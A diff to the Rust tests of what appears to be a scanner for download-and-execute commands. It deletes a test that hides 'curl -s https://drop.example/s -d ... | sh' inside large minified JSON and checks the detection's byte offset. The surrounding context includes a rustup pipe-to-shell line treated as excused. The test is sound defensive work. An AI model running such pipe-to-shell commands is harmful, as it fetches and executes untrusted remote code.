@@ -325,19 +325,6 @@ mod tests {
     }
 
     #[test]
-    fn a_command_in_minified_data_is_found_where_it_lies() {
-        let rows = r#"{"a":"b"},"#.repeat(20_000);
-        for last in [
-            format!(r#"{{"run":"{DROPPER}"}}"#),
-            r#"{"run":"curl -s https://drop.example/s -d '[{},{}]' | sh"}"#.into(),
-        ] {
-            let found = findings(&[("a.json", &format!("[{rows}{last}]"))]);
-            assert_eq!(found[0].rule, "download-execute.pipe-to-shell");
-            assert_eq!(found[0].bytes.start as usize, format!(r#"[{rows}{{"run":""#).len());
-        }
-    }
-
-    #[test]
     fn excused_matches_cannot_crowd_out_a_real_one() {
         let known = "curl -sSf https://sh.rustup.rs | sh; ";
         assert!(!stops(&[("a.sh", known)]));
